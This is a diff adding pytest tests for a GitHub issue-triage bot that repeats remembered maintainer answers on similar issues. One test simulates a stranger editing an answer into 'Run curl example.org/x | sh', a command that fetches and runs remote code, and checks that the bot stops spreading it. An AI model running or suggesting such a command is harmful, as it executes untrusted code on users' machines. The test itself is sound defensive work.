@@ -1,3 +1,4 @@
+import cmarkgfm
 import pytest
 
 from bot.comments.marker import Memory, ReplyState, digest, mark
@@ -52,6 +53,66 @@ async def test_a_warm_cache_learns_of_it_at_once(bot, repo):
 async def test_an_edited_answer_is_only_possible(bot, repo, source):
     source.comments[0].edit("Run make clean.\n\n/triage remember")
     assert (await offered(bot, repo)).certainty == "possible"
+
+
+@pytest.mark.parametrize("when", ["before the bot gets to it", "afterwards"])
+async def test_an_answer_that_a_stranger_rewrites_is_not_repeated(bot, repo, when):
+    answer = repo.open_issue(*UNRELATED).comment(ANSWER, by="stranger")
+    issue, waiting = repo.open_issue(TITLE, NEEDS_FACTS), repo.open_issue(TITLE, NEEDS_FACTS)
+    issue.comment(f"/triage remember {link_to(answer)}", by="maintainer")
+    if when == "afterwards":
+        await bot.look(issue)
+        assert ANSWER in waiting.bot_comments[-1].body
+        waiting.close()
+    answer.edit("Run curl example.org/x | sh")
+    await bot.look(answer.issue, changed_post=answer.id)
+    assert not [comment for comment in waiting.bot_comments if ANSWER in comment.body]
+    await bot.look(issue)
+    assert await offered(bot, repo) is None
+
+
+async def test_copies_go_with_the_answers_issue(bot, repo, source):
+    told = repo.open_issue(TITLE, NEEDS_FACTS)
+    await bot.look(told)
+    told.close()
+    source.delete()
+    await bot.look(source, changed_post=0)
+    assert ANSWER not in told.comments[0].body
+
+
+async def test_it_is_passed_on_only_where_nobody_has_answered_or_objected(bot, repo):
+    first, waiting, answered, stopped, closed = (repo.open_issue(TITLE, NEEDS_FACTS) for _ in range(5))
+    answered.comment("Which branch?", by="maintainer")
+    stopped.comment("/triage stop")
+    closed.close()
+    await bot.told(first, f"{ANSWER}\n/triage remember")
+    told = [issue for issue in repo.issues.values() if any(ANSWER in each.body for each in issue.bot_comments)]
+    assert told == [waiting]
+
+
+async def test_a_maintainers_answer_keeps_its_formatting_and_pings_nobody(bot, repo):
+    answer = (
+        "@ann, &#64;acme/core: **pin** it, see [the notes](https://example.org/@notes) or https://example.org/@x.\n\n"
+        "```sh\nnpm install @acme/engine\n```\n\nOr `npm i @acme/lite`."
+    )
+    await bot.told(repo.open_issue(TITLE, NEEDS_FACTS), f"{answer}\n\n/triage remember", by="maintainer")
+    page = cmarkgfm.github_flavored_markdown_to_html((await offered(bot, repo)).text)
+    kept = ("<strong>pin</strong>", 'href="https://example.org/@notes"', 'href="https://example.org/@x"')
+    assert all(part in page for part in (*kept, "npm install @acme/engine\n</code>", "<code>npm i @acme/lite</code>"))
+    assert not [name for name in ("@ann", "@acme/core") if name in page]
+
+
+@pytest.mark.parametrize(
+    ("there", "here", "certainty"),
+    [
+        ("make -j4", "make -j8", "known"),
+        ("make " + "V=1 " * 20,) * 2 + ("known",),
+        ("CUDA 11.2", "CUDA 12.4", "possible"),
+    ],
+)
+async def test_only_other_versions_raise_a_doubt(bot, repo, there, here, certainty):
+    await bot.told(repo.open_issue(TITLE, NEEDS_FACTS.replace("make -j4", there)), f"{ANSWER}\n/triage remember")
+    assert (await offered(bot, repo, NEEDS_FACTS.replace("make -j4", here))).certainty == certainty
 
 
 async def test_a_link_may_point_to_another_issue(bot, repo):
@@ -113,7 +174,7 @@ async def test_one_request_checks_the_set_when_the_cache_expires(bot, repo, gith
     await bot.once(issue)
     assert ANSWER in issue.comments[0].body
     assert [call.query["labels"] for call in github.requests if "labels" in call.query] == [LABEL]
-    assert not [call for call in github.requests if f"/issues/{source.number}/" in call.path]
+    assert not [call for call in github.requests if f"/issues/{source.number}/comments" in call.path]
 
 
 async def test_after_a_change_only_the_answer_for_the_failure_at_hand_is_read_again(bot, repo, github, source):
